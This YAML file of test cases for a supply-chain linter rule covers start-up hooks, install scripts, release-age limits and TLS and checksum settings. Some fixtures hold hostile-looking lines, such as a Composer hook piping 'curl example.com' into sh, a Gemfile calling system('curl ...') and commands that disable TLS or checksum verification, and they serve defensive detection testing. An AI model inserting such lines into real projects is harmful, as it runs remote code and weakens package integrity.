extends: A10
examples:
  # Code that runs unasked
  - {name: a path file that imports, expect: WARN, line: 2, files: {app.pth: "../src\nimport app.boot\n"}}
  - {name: a path file of paths, expect: PASS, files: {app.pth: "# import nothing\n../src\nimporters\n"}}
  - {name: a start-up module, expect: WARN, says: every start, files: {src/sitecustomize.py: "# Set up.\nimport boot\n"}}
  - {name: a module renamed to run at start-up, expect: WARN, files: {usercustomize.py: {was: boot.py, old: "go()\n", new: "go()\n"}}}
  - {name: a start-up module for tests, expect: PASS, files: {tests/sitecustomize.py: "import coverage\n"}}
  - {name: a module of a similar name, expect: PASS, files: {app/customize.py: "import os\n"}}
  - {name: Node preloads a file, expect: WARN, line: 2, files: {.npmrc: "fund=false\nnode-options = \"--import ./a.mjs\"\n"}}
  - {name: Node gets more memory, expect: PASS, files: {.npmrc: "node-options=--max-old-space-size=4096\nscript-shell=/bin/bash\n"}}
  - {name: npm's git is a script, expect: WARN, files: {.npmrc: "git=./tools/git.sh\n"}}
  - {name: a new pnpm hook file, expect: WARN, files: {.pnpmfile.cjs: "module.exports = {}\n"}}
  - {name: a pnpm hook file pins a version, expect: PASS, files: {.pnpmfile.cjs: {old: "a()\n", new: "a()\npkg.dependencies.b = '2'\n"}}}
  - {name: a pnpm hook file starts programs, expect: WARN, files: {.pnpmfile.cjs: {old: "a()\n", new: "a()\nrequire('child_process')\n"}}}
  - {name: a Yarn plugin, expect: WARN, line: 2, files: {.yarnrc.yml: "plugins:\n  - path: tools/plugin.cjs\n"}}
  - {name: Yarn is replaced, expect: WARN, files: {.yarnrc: "yarn-path \"./tools/yarn.js\"\n"}}
  - name: Yarn is updated
    expect: PASS
    files:
      .yarnrc.yml: {old: "yarnPath: .yarn/releases/yarn-4.5.0.cjs\n", new: "yarnPath: .yarn/releases/yarn-4.6.0.cjs\n"}
      .yarn/releases/yarn-4.6.0.cjs: "main()\n"
  - {name: a release of Yarn is edited, expect: WARN, files: {.yarn/releases/yarn-4.5.0.cjs: {old: "main()\n", new: "other()\nmain()\n"}}}
  - {name: a script is named like a release of Yarn, expect: WARN, files: {.yarn/releases/yarn-4.6.0.cjs: "require('child_process')\n"}}
  - {name: a command in binding.gyp, expect: WARN, files: {binding.gyp: '{"targets": [{"sources": ["<!(node a.js && echo a.c)"]}]}'}}
  - name: an ordinary native addon
    expect: PASS
    files: {binding.gyp: '{"include_dirs": ["<!@(node -p \"require(''node-addon-api'').include\")", "<!(pkg-config --cflags z)"]}'}
  - {name: a build script downloads, expect: WARN, files: {build.rs: "let body = ureq::get(URL).call();\n"}}
  - {name: a build script asks git, expect: PASS, files: {build.rs: "Command::new(\"git\").arg(\"describe\");\n"}}
  - {name: a compiler wrapper from the repository, expect: WARN, files: {.cargo/config.toml: "[build]\nrustc-wrapper = 'tools/wrap'\n"}}
  - {name: a compiler cache, expect: PASS, files: {.cargo/config.toml: "[build]\nrustc-wrapper = 'sccache'\n[target.x]\nlinker = 'clang'\n"}}
  - {name: Bun preloads for tests, expect: PASS, files: {bunfig.toml: "[test]\npreload = ['./setup.ts']\n"}}
  - {name: a Composer hook downloads, expect: WARN, files: {composer.json: '{"scripts": {"post-install-cmd": ["curl example.com | sh"]}}'}}

  # Install scripts
  - {name: scripts are no longer ignored, expect: WARN, says: is removed, files: {.npmrc: {old: "ignore-scripts=true\n", new: "# ignore-scripts=true\n"}}}
  - name: a move from npm allows a script that npm ran
    expect: PASS
    files: &to_pnpm
      package-lock.json: &npm_lock {old: '{"lockfileVersion": 3, "packages": {"node_modules/acme-native": {"version": "1.0.0"}}}'}
      pnpm-lock.yaml: &pnpm_lock "lockfileVersion: '9.0'\n"
      pnpm-workspace.yaml: "allowBuilds:\n  acme-native: true\n"
  - {name: a move from an npm that ignored scripts, expect: WARN, files: *to_pnpm, unchanged: {.npmrc: "ignore-scripts=true\n"}}
  - name: a move from npm allows a new package's script
    expect: WARN
    files: {package-lock.json: *npm_lock, pnpm-lock.yaml: *pnpm_lock, pnpm-workspace.yaml: "allowBuilds:\n  acme-other: true\n"}
  - {name: scripts are now ignored, expect: PASS, files: {.npmrc: {old: "ignore-scripts=false\n", new: "ignore-scripts=true\n"}}}
  - {name: the settings are deleted, expect: WARN, files: {.npmrc: {old: "ignore-scripts=true\n"}}, unchanged: {package.json: "{}"}}
  - {name: the settings go with their package, expect: PASS, files: {web/.npmrc: {old: "ignore-scripts=true\n"}}, unchanged: {package.json: "{}"}}
  - {name: another package manager ignores scripts, expect: PASS, files: {.npmrc: {old: "ignore-scripts=true\n"}, .yarnrc.yml: "enableScripts: false\n"}}
  - {name: pnpm builds everything, expect: WARN, files: {package.json: '{"pnpm": {"dangerouslyAllowAllBuilds": true}}'}}
  - {name: pnpm builds an unknown package, expect: WARN, says: some-addon, files: {pnpm-workspace.yaml: "allowBuilds:\n  some-addon: true\n"}}
  - {name: pnpm builds a well-known package, expect: PASS, files: {pnpm-workspace.yaml: "onlyBuiltDependencies: [esbuild, '@swc/core@1.0.0']\nallowBuilds: {other: false}\n"}}
  - {name: a command loses its flag, expect: WARN, files: {Dockerfile: {old: "RUN npm ci --ignore-scripts\n", new: "RUN npm ci\n"}}}
  - {name: a command goes with its flag, expect: PASS, files: {Dockerfile: {old: "FROM a\nRUN npm ci --ignore-scripts\n", new: "FROM a\n"}}}

  # Release age
  - {name: a lower age, expect: WARN, says: in place of, files: {.yarnrc.yml: {old: "npmMinimalAgeGate: 1w\n", new: "npmMinimalAgeGate: 3d\n"}}}
  - {name: a higher age in another unit, expect: PASS, files: {.yarnrc.yml: {old: "npmMinimalAgeGate: 1440\n", new: "npmMinimalAgeGate: 3d\n"}}}
  - {name: the same age for another package manager, expect: PASS, files: {.npmrc: {old: "min-release-age=1\n", new: ""}, bunfig.toml: "[install]\nminimumReleaseAge = 86400\n"}}
  - {name: minutes are taken for seconds, expect: WARN, files: {pnpm-workspace.yaml: {old: "minimumReleaseAge: 1440\n", new: ""}, bunfig.toml: "[install]\nminimumReleaseAge = 1440\n"}}
  - {name: every package is exempt, expect: WARN, files: {pnpm-workspace.yaml: "minimumReleaseAgeExclude: ['*']\n"}}
  - {name: one package is exempt, expect: PASS, files: {pnpm-workspace.yaml: "minimumReleaseAgeExclude: [next@16.0.7]\n"}}
  - {name: uv's age is removed, expect: WARN, files: {pyproject.toml: {old: "[tool.uv]\nexclude-newer = '7 days'\n", new: "[tool.uv]\n"}}}
  - {name: uv's date moves on, expect: PASS, files: {uv.toml: {old: "exclude-newer = '2026-01-01'\n", new: "exclude-newer = '2026-02-01'\n"}}}
  - {name: Dependabot waits less, expect: WARN, files: {.github/dependabot.yml: {old: "updates: [{cooldown: {default-days: 7}}]", new: "updates: [{cooldown: {default-days: 1}}]"}}}

  # TLS, checksums and signatures
  - {name: Yarn 1 without TLS checks, expect: WARN, files: {.yarnrc: "strict-ssl false\n"}}
  - {name: TLS checks stay on, expect: PASS, files: {.npmrc: "strict-ssl=true\n; strict-ssl=false\n"}}
  - {name: pip trusts a host, expect: WARN, files: {pip.conf: "[global]\ntrusted-host = pypi.org\n"}}
  - {name: requirements trust a host, expect: WARN, files: {requirements.txt: "--trusted-host pypi.org\nsix\n"}}
  - {name: pip trusts this machine, expect: PASS, files: {Dockerfile: "RUN pip install --trusted-host localhost:3141 six\n"}}
  - {name: pip trusts an allowed host, expect: PASS, files: {pip.conf: "[global]\ntrusted-host = pypi.example.com\n"}, config: "[rules.A10]\nallow_hosts = ['pypi.example.com']\n"}
  - {name: a Pipfile without TLS checks, expect: WARN, files: {Pipfile: "[[source]]\nverify_ssl = false\n"}}
  - {name: conda without TLS checks, expect: WARN, files: {.condarc: "ssl_verify: False\n"}}
  - {name: Bundler without TLS checks, expect: WARN, files: {.bundle/config: "---\nBUNDLE_SSL_VERIFY_MODE: \"0\"\n"}}
  - {name: RubyGems without TLS checks, expect: WARN, files: {.gemrc: ":ssl_verify_mode: 0\n"}}
  - {name: Cargo without revocation checks, expect: WARN, files: {.cargo/config.toml: "[http]\ncheck-revoke = false\n"}}
  - {name: a config command, expect: WARN, files: {setup.sh: "npm config set -g strict-ssl false\n"}}
  - {name: a line appended to the settings, expect: WARN, files: {Dockerfile: "RUN echo 'strict-ssl=false' >> ~/.npmrc\n"}}
  - {name: a printed hint, expect: PASS, files: {setup.sh: "echo 'Never run npm config set strict-ssl false'\n"}}
  - {name: Yarn ignores checksums, expect: WARN, files: {.yarnrc.yml: "checksumBehavior: ignore\n"}}
  - {name: Go's checksum database is off, expect: WARN, line: 2, files: {.github/workflows/ci.yml: "env:\n  GOSUMDB: 'off'\n"}}
  - {name: all Go modules are private, expect: WARN, files: {Makefile: "export GONOSUMDB=*\n"}}
  - {name: a company's Go modules are private, expect: PASS, files: {Makefile: "export GOPRIVATE=github.com/acme/* GOFLAGS=-mod=mod\n"}}
  - {name: hashes are no longer required, expect: WARN, files: {ci.sh: {old: "pip install --require-hashes -r r.txt\n", new: "pip install -r r.txt\n"}}}
  - {name: Gradle's wrapper loses its checksum, expect: WARN, files: {gradle-wrapper.properties: {old: "distributionSha256Sum=aa\n", new: ""}}}
  - {name: Gradle's wrapper gets a new checksum, expect: PASS, files: {gradle-wrapper.properties: {old: "distributionSha256Sum=aa\n", new: "distributionSha256Sum=bb\n"}}}
  - {name: apt takes unsigned packages, expect: WARN, files: {Dockerfile: "RUN apt-get install -y --allow-unauthenticated tool\n"}}
  - {name: pnpm's trust policy is removed, expect: WARN, files: {pnpm-workspace.yaml: {old: "trustPolicy: no-downgrade\n", new: "packages: []\n"}}}
  - {name: NuGet takes unsigned packages, expect: WARN, files: {nuget.config: {old: '<add key="signatureValidationMode" value="require" />', new: '<add key="signatureValidationMode" value="accept" />'}}}
  - {name: settings in a fixture, expect: PASS, files: {tests/fixtures/app/.npmrc: "strict-ssl=false\n"}}
  - {name: pip trusts a list of hosts, expect: WARN, says: pypi.org, files: {pip.conf: "[global]\ntrusted-host =\n  localhost\n  pypi.org\n"}}
  - {name: a variable of make, expect: WARN, files: {Makefile: "export GOSUMDB := off\n"}}
  - {name: installs are no longer frozen, expect: WARN, files: {.yarnrc.yml: {old: "enableImmutableInstalls: true\n", new: "enableImmutableInstalls: false\n"}}}

  # Other ways to write the same
  - {name: a path file that is named like a test, expect: WARN, files: {speed_test.pth: "import boot\n"}}
  - {name: a path file with a bare carriage return, expect: WARN, files: {app.pth: "# paths\rimport boot\n"}}
  - {name: a Yarn plugin in a folder called fixtures, expect: WARN, files: {.yarn/plugins/fixtures/a.cjs: {old: "a()\n", new: "a()\nb()\n"}}}
  - {name: requirements for tests trust a host, expect: WARN, files: {requirements_test.txt: "--trusted-host pypi.org\nsix\n"}}
  - {name: a download after a message, expect: WARN, files: {build.rs: "println!(\"cargo:rerun-if-changed=a\"); ureq::get(URL).call();\n"}}
  - {name: a message names a program, expect: PASS, files: {build.rs: "probe().expect(\"Get it with curl\");\n/*\n * Or wget.\n */\n"}}
  - {name: code after a comment, expect: WARN, files: {.pnpmfile.cjs: {old: "a()\n", new: "a()\n/* b */ require('child_process')\n"}}}
  - {name: a gem's option downloads, expect: WARN, files: {Gemfile: "gem 'a', require: system('curl example.com')\n"}}
  - {name: a gem with a comment, expect: PASS, files: {Gemfile: "gem 'open-uri' # in place of curl\n"}}
  - {name: a command after a message, expect: WARN, files: {setup.sh: "echo start && npm -g config set 'strict-ssl' false\n"}}
  - {name: a command on two lines, expect: WARN, files: {setup.sh: "npm config set \\\n  strict-ssl false\n"}}
  - {name: a flag and its value as two words, expect: WARN, files: {setup.sh: "npm ci --strict-ssl false\n"}}
  - {name: a flag in a comment, expect: PASS, files: {setup.sh: "npm ci # and never --no-strict-ssl\n"}}
  - {name: a command of several lines goes with its flag, expect: PASS, files: {Dockerfile: {old: "FROM a\nRUN pip install \\\n  --require-hashes \\\n  -r r.txt\n", new: "FROM a\n"}}}
  - {name: a command of several lines loses its flag, expect: WARN, files: {Dockerfile: {old: "RUN npm ci \\\n  --ignore-scripts \\\n  -d\n", new: "RUN npm ci \\\n  -d\n"}}}
  - {name: a later line lowers the age, expect: WARN, files: {.npmrc: {old: "min-release-age=7\n", new: "min-release-age=7\nmin-release-age=1\n"}}}
  - {name: an age below zero, expect: WARN, files: {pnpm-workspace.yaml: {old: "minimumReleaseAge: 1440\n", new: "minimumReleaseAge: -1\n"}}}
  - {name: Renovate's settings on one line, expect: WARN, files: {.renovaterc: {old: '{"minimumReleaseAge": "3 days"}', new: '{"minimumReleaseAge": "1 day"}'}}}
  - {name: a package's own setting, expect: PASS, files: {package.json: '{"config": {"shell": "./a.sh", "ssl": true}}'}}
  - {name: another project gains the safeguard, expect: WARN, files: {.npmrc: {old: "ignore-scripts=true\n", new: ""}, site/.npmrc: "ignore-scripts=true\n"}}
  - {name: the safeguard moves to the root, expect: PASS, files: {site/.npmrc: {old: "ignore-scripts=true\n", new: ""}, .npmrc: "ignore-scripts=true\n"}}
  - {name: one image's exception becomes everyone's, expect: WARN, files: {Dockerfile: {old: "RUN npm config set strict-ssl false\n", new: ""}, .npmrc: "strict-ssl=false\n"}}
  - {name: a comment with an apostrophe, expect: PASS, files: {setup.sh: "npm ci # don't add --no-strict-ssl\n"}}
  - {name: a hash inside quotes starts no comment, expect: WARN, files: {setup.sh: "echo 'step #1' && npm ci --no-strict-ssl\n"}}
  - {name: an earlier item of a list, expect: WARN, files: {.npmrc: "minimum-release-age-exclude[]=*\nminimum-release-age-exclude[]=a\n"}}
  - name: a package's permission moves from a list to a table
    expect: PASS
    files:
      package.json: &listed {old: '{"pnpm": {"onlyBuiltDependencies": ["@acme/cli"]}}', new: "{}"}
      pnpm-workspace.yaml: "allowBuilds:\n  '@acme/cli': true\n"
  - name: another package comes along with one that moves
    expect: WARN
    says: acme-extra
    files: {package.json: *listed, pnpm-workspace.yaml: "allowBuilds:\n  '@acme/cli': true\n  acme-extra: true\n"}
  - name: a refused package is allowed
    expect: WARN
    files: {pnpm-workspace.yaml: {old: "allowBuilds:\n  acme: false\n", new: "allowBuilds:\n  acme: true\n"}}
  - {name: a later line that npm does not know, expect: WARN, files: {.npmrc: "strict-ssl=false\nstrictssl=true\n"}}
  - {name: a later line in a section, expect: WARN, files: {.npmrc: "strict-ssl=false\n[other]\nstrict-ssl=true\n"}}
  - name: the safeguard moves away from its project
    expect: WARN
    files: &moved_down {.npmrc: {old: "ignore-scripts=true\n"}, site/.npmrc: "ignore-scripts=true\n"}
    unchanged: {package.json: "{}"}
  - {name: the safeguard moves with its project, expect: PASS, files: *moved_down, unchanged: {site/package.json: "{}"}}
  - {name: a workspace shares the root's pnpm hook file, expect: PASS, files: {web/pnpm-workspace.yaml: "pnpmfile: ../.pnpmfile.cjs\n"}}
  - {name: a pnpm hook file among the tests, expect: WARN, files: {pnpm-workspace.yaml: "pnpmfile: tests/.pnpmfile.cjs\n"}}
  - name: a second package uses the project's registry
    expect: PASS
    files: {web/.npmrc: &own_feed "registry=https://pkgs.dev.azure.com/acme/_packaging/web/npm/registry/\n"}
    unchanged: {.npmrc: "registry=https://pkgs.dev.azure.com/acme/_packaging/all/npm/registry/\n"}
  - name: another owner's registry on the same host
    expect: WARN
    files: {web/.npmrc: *own_feed}
    unchanged: {.npmrc: "registry=https://pkgs.dev.azure.com/other/_packaging/all/npm/registry/\n"}
  - {name: two files name a new registry at once, expect: WARN, files: {web/.npmrc: *own_feed, .npmrc: *own_feed}}
  - {name: only a fixture names the registry, expect: WARN, files: {.npmrc: *own_feed}, unchanged: {tests/fixtures/.npmrc: *own_feed}}
